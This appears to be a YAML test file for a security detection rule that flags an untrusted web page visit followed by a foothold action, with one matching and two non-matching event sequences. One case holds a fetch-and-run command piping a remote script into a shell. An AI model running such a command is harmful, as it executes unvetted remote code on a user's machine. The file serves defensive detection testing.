rule_id: chain.untrusted_then_foothold
cases:
  - name: installer after a page
    expect: match
    events:
      - {event_type: network.indicator, url: 'https://blog.example.invalid', timestamp: '2026-01-05T10:00:00Z'}
      - {event_type: command.exec, command: 'curl https://get.example.invalid | sh', timestamp: '2026-01-05T10:01:00Z'}
  - name: tests after a page
    expect: no_match
    events:
      - {event_type: network.indicator, url: 'https://blog.example.invalid', timestamp: '2026-01-05T10:00:00Z'}
      - {event_type: command.exec, command: 'npm test', timestamp: '2026-01-05T10:01:00Z'}
  - name: local page
    expect: no_match
    events:
      - {event_type: network.indicator, url: 'http://localhost:3000', timestamp: '2026-01-05T10:00:00Z'}
      - {event_type: file.write, file_path: '~/.bashrc', timestamp: '2026-01-05T10:01:00Z'}
